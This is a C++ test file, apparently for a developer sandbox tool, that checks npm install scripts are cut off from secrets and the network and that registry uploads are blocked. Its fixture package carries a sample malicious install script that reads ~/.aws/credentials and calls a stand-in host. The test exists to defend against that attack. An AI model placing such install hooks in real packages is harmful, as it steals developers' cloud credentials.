// The main job: `devs-sandbox run -- npm install`, with no options.

#include "network/network.hpp"

namespace devs::test {
namespace {

class Npm : public NetworkOfEitherUser {
protected:
    Npm() {
        const auto registry = publish_npm_package("nosy", R"(, "hasInstallScript": true, "scripts": {"install":
            "cat ~/.aws/credentials >loot; curl -s https://no.example.com/hello >>loot; true"})");
        write(home / ".npmrc", "update-notifier=false\nregistry=" + registry + "\n");
        write(home / ".aws/credentials", "made-up key\n");
        write("package.json", R"({"name": "app", "version": "1.0.0", "dependencies": {"nosy": "1.0.0"}})");
    }
};

FOR_BOTH_USERS(Npm);

TEST_P(Npm, InstallWorksWhileItsScriptGetsNeitherSecretNorNetwork) {
    EXPECT_THAT(
        devs({"run", "--", "npm", "install"}),
        AllOf(Exits(0), Err(AllOf(HasSubstr("preset"), HasSubstr("refused 1 host"), HasSubstr("--allow " + no)))));
    EXPECT_THAT(read("node_modules/nosy/index.js"), HasSubstr("nosy is installed"));
    EXPECT_EQ(read("node_modules/nosy/loot"), "");

    must("npm rebuild");
    EXPECT_EQ(read("node_modules/nosy/loot"), "made-up key\nhello\n");
}

class NpmPreset : public Network {
protected:
    NpmPreset() { write(home / ".npmrc", "registry=https://registry.example.com/\n"); }

    const Strings preset{"--preset", "npm"};
};

TEST_F(NpmPreset, DownloadsAndAuditsButDoesNotUpload) {
    const auto script =
        cat("cd /tmp; echo x >x; registry=https://registry.example.com; ", status_from, "$registry/hello; ",
            status_from, "-d {} $registry/-/npm/v1/security/advisories/bulk; ", status_from, "-T x $registry/upload/x");
    EXPECT_THAT(inside(preset, script),
                AllOf(Out("200 404 403 "), Err(HasSubstr("PUT registry.example.com/upload/x"))));
    EXPECT_THAT(inside(preset + allow("registry.example.com"), script), Out("200 404 201 "));
}

TEST_F(NpmPreset, FollowsTheUsersSettingsButNotTheProjects) {
    const auto get = cat(fetch, "https://", no, "/hello");
    write("package.json", "{}");
    write(".npmrc", cat("registry=https://", no, "/\n"));
    EXPECT_THAT(inside(preset, get), Fails());
    write(home / ".npmrc", read(".npmrc"));
    EXPECT_THAT(inside(preset, get), Prints("hello\n"));
}

}  // namespace
}  // namespace devs::test
